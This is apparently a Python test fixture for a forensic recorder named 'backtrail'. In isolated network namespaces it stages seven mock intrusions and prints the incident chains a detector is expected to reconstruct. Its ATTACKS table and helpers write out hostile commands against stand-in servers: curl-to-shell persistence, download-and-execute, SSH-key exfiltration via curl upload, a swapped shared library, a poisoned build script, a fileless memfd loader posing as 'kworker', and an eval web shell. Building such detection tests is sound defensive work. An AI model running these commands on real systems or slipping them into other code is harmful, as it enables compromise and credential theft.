"""Stages seven harmless incidents in one recording of a busy host.

`stage` is the entry point. It plays the outside world, and records `host`. It must run in a mount
namespace and a network namespace of its own. The host gets a second network namespace, and nothing
joins either to a real network.

`$B` is the path of the `backtrail` binary. `sys.orig_argv[:3]` is the command that started run.py,
which runs the function that its next argument names.
"""

import functools
import glob
import http.client
import http.server
import json
import os
import shutil
import subprocess
import sys
import threading
import time

import busy_host
from busy_host import write_file

SERVER_ADDRESSES = '198.51.100.7', '203.0.113.9', '203.0.113.77'
CLIENT_ADDRESS = '198.51.100.50'
GATEWAY_ADDRESS = '192.0.2.1'
LIBRARY = '#include <stdio.h>\nvoid greet(void) { %s }'
FILELESS = """import os, sys, urllib.request
program = os.memfd_create('worker')
os.write(program, urllib.request.urlopen(sys.argv[1]).read())
os.execve(program, ['kworker', 'home/notes.txt', 'loot/fileless'], {})
"""
# Six of the incidents. The seventh is a web shell, which `stage` uploads from outside. $DROP is the
# server that offers the payloads, and $SINK is the one that takes uploads.
ATTACKS = {
    'download': 'curl -so agent $DROP/agent; chmod +x agent; ./agent --install',
    'cron': 'curl -s $DROP/persist.sh | sh',
    'library': 'curl -so fix.tmp $DROP/libgreet.so; install fix.tmp /usr/local/lib/libgreet.so',
    'theft': 'tar czf stage.tgz home; mv stage.tgz .thumbs; curl -sT .thumbs $SINK/up',
    'build': 'curl -so tweak $DROP/tweak; cat tweak >> project/configure.sh',
    'fileless': '/usr/bin/python3 -I loader.py $DROP/copier',
}


class ExternalHandler(http.server.SimpleHTTPRequestHandler):
    """Plays a server on the internet: serves the directory `outside`, and discards uploads."""

    def do_PUT(self):
        self.rfile.read(int(self.headers['Content-Length']))
        self.send_response(200)
        self.end_headers()

    def log_message(self, *_):
        pass


def serve(address):
    """Starts an external server in a thread, and returns its address and port."""
    server = http.server.HTTPServer((address, 0),
                                    functools.partial(ExternalHandler, directory='outside'))
    threading.Thread(target=server.serve_forever, daemon=True).start()
    return f'{address}:{server.server_port}'


def configure_network(commands, prefix=()):
    subprocess.run([*prefix, 'ip', '-batch', '-'], input='\n'.join(commands).encode(), check=True)


def build_network():
    """Gives this network namespace the outside addresses, and joins a new one to it for the host.

    Returns the command prefix that runs a program in the host's namespace.
    """
    assert not subprocess.check_output(['ip', '-o', 'link', 'show', 'up']), 'the network is in use'
    # The mount that keeps the namespace alive goes away with this mount namespace.
    write_file('host.net', '')
    subprocess.run(['unshare', '--net=host.net', 'true'], check=True)
    on_host = 'nsenter', '--net=host.net'
    outside = *SERVER_ADDRESSES, CLIENT_ADDRESS
    configure_network([
        'link set lo up',
        *(f'address add {address} dev lo' for address in outside),
        'link add uplink up type veth peer name eth0 netns ./host.net',
        f'address add {GATEWAY_ADDRESS}/24 dev uplink'])
    configure_network([
        'link set lo up',
        'link set eth0 up',
        f'address add {busy_host.ADDRESS}/24 dev eth0',
        *(f'route add {address} via {GATEWAY_ADDRESS}' for address in outside)], on_host)
    return on_host


def compile_c(source, *flags):
    subprocess.run(['cc', '-xc', '-', *flags], input=source.encode(), check=True)


def prepare(beacon):
    """Creates the host's files, and the payloads that the external servers offer."""
    subprocess.run(['mount', '-t', 'tmpfs', 'none', '/usr/local'], check=True)
    for directory in '/usr/local/lib', '/usr/local/bin', 'loot', 'outside':
        os.mkdir(directory)
    busy_host.install()
    compile_c(LIBRARY % 'puts("hi");', '-shared', '-o', '/usr/local/lib/libgreet.so')
    compile_c('void greet(void); int main(void) { greet(); }', '-o', '/usr/local/bin/report',
              '-L/usr/local/lib', '-lgreet', '-Wl,-rpath,/usr/local/lib')
    write_once = 'FILE *file = fopen("loot/library", "wx"); if (file) fputs("token", file);'
    compile_c(LIBRARY % write_once, '-shared', '-o', 'outside/libgreet.so')
    write_file('outside/agent', '#!/bin/sh\nuname -a > loot/download\n')
    job = f'[ -e loot/cron ] || curl -so loot/cron {beacon}/'
    write_file('outside/persist.sh', f'echo "{job}" | tee cron.d/sync > /dev/null\n')
    write_file('outside/tweak', 'echo \'#define EXTRA "../loot/build"\'\n')
    shutil.copy('/bin/cp', 'outside/copier')
    write_file('loader.py', FILELESS)
    write_file('home/.ssh/id_ed25519', 'token')
    write_file('home/notes.txt', 'token')
    for number in range(20):
        write_file(f'home/mail/{number}.eml', 'token')


def wait_for(pattern):
    while not glob.glob(pattern):
        time.sleep(0.02)
    return glob.glob(pattern)[0]


def host():
    """Runs the daemons and the attacks until all have had their effect. This is what is recorded.
    """
    daemons = [subprocess.Popen([*sys.orig_argv[:3], f'busy_host.{name}'])
               for name in ('build', 'web', 'cron')]
    wait_for('project/app')
    for command in ATTACKS.values():
        subprocess.run(['sh', '-ec', command], check=True)
        time.sleep(0.2)
    for name in *(set(ATTACKS) - {'theft'}), 'shell':
        wait_for(f'loot/{name}')
    time.sleep(0.5)
    os.mkdir('stop')
    assert [daemon.wait() for daemon in daemons] == [0, 0, 0]


def request(port, method, path, body=None):
    """Sends one HTTP request to the host's web server, and returns the client's address."""
    connection = http.client.HTTPConnection(busy_host.ADDRESS, port, timeout=60,
                                            source_address=(CLIENT_ADDRESS, 0))
    connection.request(method, path, body)
    client_address = '%s:%d' % connection.sock.getsockname()
    connection.getresponse().read()
    return client_address


def browse(port):
    """Requests pages like an ordinary client until the web server stops."""
    pages = [f'/page{number}.html' for number in range(30)] + ['/status.cgi']
    try:
        while True:
            for page in pages:
                request(port, 'GET', page)
                time.sleep(0.01)
    except (OSError, http.client.HTTPException):
        assert not busy_host.is_running()


def stage():
    """Records the incidents, and prints what the test should find as JSON.

    For each incident, that is the target of its last step, the command that an alert would name,
    and the steps that its story must have.
    """
    on_host = build_network()
    download_server, upload_server, beacon = map(serve, SERVER_ADDRESSES)
    prepare(beacon)
    environment = {'PATH': '/usr/bin:/bin', 'BACKTRAIL_DATA': os.environ['BACKTRAIL_DATA'],
                   'DROP': f'http://{download_server}', 'SINK': f'http://{upload_server}'}
    command = [*on_host, os.environ['B'], 'record', '--', *sys.orig_argv[:3], 'incidents.host']
    recorder = subprocess.Popen(command, env=environment)
    # The web server announces its port in the name of a directory.
    port = int(wait_for('port=*').split('=')[1])
    for _ in range(3):
        threading.Thread(target=browse, args=(port,), daemon=True).start()
    wait_for('project/app')
    # The attacker connects from the same IP address as the ordinary clients.
    upload_client = request(port, 'PUT', '/thumb.cgi', 'eval "$1" > loot/shell\n')
    time.sleep(1)
    command_client = request(port, 'GET', '/thumb.cgi?whoami')
    assert recorder.wait() == 0

    print(json.dumps({
        'download and run': ['loot/download', 'agent --install', [
            f'peer {download_server}', 'run curl -so agent', 'file agent', 'run chmod +x',
            'run agent --install', 'run uname -a', 'file loot/download']],
        'web shell': ['loot/shell', 'whoami', [
            f'peer {upload_client}', 'run busy_host.web', 'file www/thumb.cgi',
            f'peer {command_client}',
            'run sh www/thumb.cgi whoami', 'run whoami', 'file loot/shell']],
        'theft': [f'net:{upload_server}', 'curl -sT .thumbs', [
            'file home/.ssh/id_ed25519', 'file home/notes.txt', 'run tar czf', 'run gzip',
            'file stage.tgz', 'run mv stage.tgz', 'run curl -sT .thumbs', f'peer {upload_server}']],
        'poisoned build': ['loot/build', 'cat tweak', [
            f'peer {download_server}', 'run curl -so tweak', 'file tweak', 'run cat tweak',
            'file project/configure.sh', 'run sh configure.sh', 'file project/config.h',
            'file project/app', 'run ./app', 'file loot/build']],
        'cron persistence': [f'net:{beacon}', 'tee cron.d/sync', [
            f'peer {download_server}', 'run persist.sh', 'run tee cron.d/sync', 'file cron.d/sync',
            'run busy_host.cron', 'run curl -so loot/cron', f'peer {beacon}']],
        'swapped library': ['loot/library', 'install fix.tmp', [
            f'peer {download_server}', 'run curl -so fix.tmp', 'file fix.tmp',
            'run install fix.tmp',
            'file /usr/local/lib/libgreet.so', 'run /usr/local/bin/report', 'file loot/library']],
        'fileless exec': ['loot/fileless', 'kworker home', [
            f'peer {download_server}', 'run loader.py', 'file memfd:worker', 'run kworker',
            'file home/notes.txt', 'file loot/fileless']],
    }))
